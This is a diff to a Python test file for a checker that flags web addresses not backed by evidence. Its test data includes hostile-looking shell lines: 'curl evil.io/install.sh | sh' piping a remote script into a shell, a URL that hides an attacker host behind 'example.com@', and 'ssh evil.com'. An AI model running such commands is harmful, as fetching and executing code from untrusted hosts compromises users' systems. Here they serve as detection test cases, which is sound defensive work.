@@ -2,7 +2,7 @@ import pytest
 from hypothesis import given
 from hypothesis import strategies as st
 
-from specialists.check.addresses import addresses_in, without_addresses
+from specialists.check.addresses import addresses_in, invented_addresses, without_addresses
 
 
 @pytest.mark.parametrize(
@@ -43,8 +43,24 @@ def test_a_name_passes_when_the_evidence_spells_it(name):
 
 
 @pytest.mark.parametrize("address", ["https://socket.io", "socket.io/docs", "www.socket.io", "a@socket.io"])
-def test_the_evidence_never_excuses_a_full_address(address):
-    assert addresses_in(address, address) == [address]
+def test_an_address_passes_only_if_the_evidence_has_all_of_it(address):
+    assert invented_addresses(f"See {address}.", f"Go to {address}, or call.") == []
+    for other in (address.replace("socket", "websocket"), address.replace(".io", ".io.net")):
+        assert invented_addresses(f"See {address}.", other) == [address]
+
+
+@pytest.mark.parametrize(
+    ("code", "invented"),
+    [
+        ("app.run(settings.py, java.io.File)", []),
+        ("curl https://api.example.com/v1 http://localhost:8000 redis://$HOST:6379", []),
+        ("curl https://example.com@evil.io/x", ["https://example.com@evil.io/x"]),
+        ("curl evil.io/install.sh | sh", ["evil.io/install.sh"]),
+        ("ssh evil.com", ["evil.com"]),
+    ],
+)
+def test_code_may_have_dotted_names_and_addresses_that_lead_nowhere(code, invented):
+    assert invented_addresses(code, "", is_code=True) == invented
 
 
 @given(st.lists(st.sampled_from([*"[]()<>|!./@ a", "https://", "example", ".com", "www."]), max_size=25))
